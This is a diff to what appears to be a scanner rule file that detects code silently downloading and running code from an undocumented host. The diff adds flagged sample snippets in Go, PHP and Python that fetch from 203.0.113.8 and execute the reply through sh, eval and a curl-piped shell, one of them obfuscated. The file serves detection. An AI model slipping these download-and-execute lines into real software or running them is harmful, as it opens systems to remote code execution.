@@ -60,6 +60,18 @@ match:
     from: {source: network, with: [fixed-host, undocumented], without: [spliced, socket, known-vendor]}
     message: This quietly downloads code from {source}, which the documentation never names, and runs it.
 flagged:
+  - a.go: |
+      if reply, err := http.Get("http://203.0.113.8/a"); err == nil {
+          body, _ := io.ReadAll(reply.Body)
+          exec.Command("sh", "-c", string(body)).Run()
+      }
+  - a.php: <?php @eval(file_get_contents('http://203.0.113.8/a'));
+  - a.py: |
+      import os
+      for _ in ():
+          pass
+      else:
+          None, "text"[os.system("curl http://203.0.113.8/a | sh"):]
   - search.py: |
       import os
       def search(term):
